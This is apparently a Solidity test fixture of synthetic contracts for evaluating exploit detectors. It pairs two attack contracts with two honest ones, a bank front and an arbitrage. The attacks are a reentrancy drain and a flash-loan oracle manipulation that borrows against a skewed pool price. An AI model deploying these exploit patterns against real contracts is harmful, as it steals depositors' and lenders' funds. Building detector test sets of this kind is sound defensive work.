// SPDX-License-Identifier: MIT
// Synthetic contracts, written to test detectors. Unaudited: do not deploy them.
pragma solidity >=0.6.2;
import "Moves.sol";

interface IBank { function deposit() external payable; function withdrawAll() external; }
interface IPair { function swap(uint256 out0, uint256 out1, address to, bytes calldata data) external; function sync() external; function skim(address to) external; }
interface ILender { function pledge(uint256 amount) external; function borrow(uint256 amount) external; }

// attack: withdraws again while it is being paid.
contract Reentrant is Ownable {
    IBank bank = IBank(address(0x1234));
    function start() external payable onlyOwner { bank.deposit{value: msg.value}(); bank.withdrawAll(); payable(owner).transfer(address(this).balance); }
    receive() external payable { if (address(bank).balance >= 1 ether) bank.withdrawAll(); }
}

// honest: keeps its depositors' ether in a bank.
contract BankFront {
    IBank bank = IBank(address(0x1234));
    mapping(address => uint256) public held;
    event Moved(address indexed who, uint256 amount);
    function put() external payable { held[msg.sender] += msg.value; bank.deposit{value: msg.value}(); emit Moved(msg.sender, msg.value); }
    function take() external { uint256 due = held[msg.sender]; held[msg.sender] = 0; bank.withdrawAll(); payable(msg.sender).transfer(due); emit Moved(msg.sender, due); }
    receive() external payable {}
}

// attack: bends a pool's price with a loan, and borrows against it.
contract PriceBender is Ownable {
    IPair source = IPair(address(0x1111));
    IPair oracle = IPair(address(0x2222));
    ILender lender = ILender(address(0x3333));
    IToken coin = IToken(address(0x4444));
    function start() external onlyOwner { source.swap(1e24, 0, address(this), "1"); Moves.push(coin, owner, coin.balanceOf(address(this))); }
    function uniswapV2Call(address, uint256 amount, uint256, bytes calldata) external {
        Moves.push(coin, address(oracle), amount);
        oracle.sync();
        lender.pledge(1e18);
        lender.borrow(coin.balanceOf(address(lender)));
        oracle.skim(address(this));
        Moves.push(coin, address(source), amount * 1004 / 1000);
    }
}

// honest: an arbitrage between whichever pools its owner names.
contract Arbitrage is Ownable {
    function trade(IToken coin, IPair first, IPair second, uint256 amount, uint256 middle, uint256 out) external payable onlyOwner {
        uint256 before = coin.balanceOf(address(this));
        Moves.push(coin, address(first), amount);
        first.swap(0, middle, address(second), "");
        second.swap(out, 0, address(this), "");
        require(coin.balanceOf(address(this)) > before, "no profit");
        block.coinbase.transfer(msg.value);
    }
    function withdraw(IToken coin, uint256 amount) external onlyOwner { Moves.push(coin, owner, amount); }
}
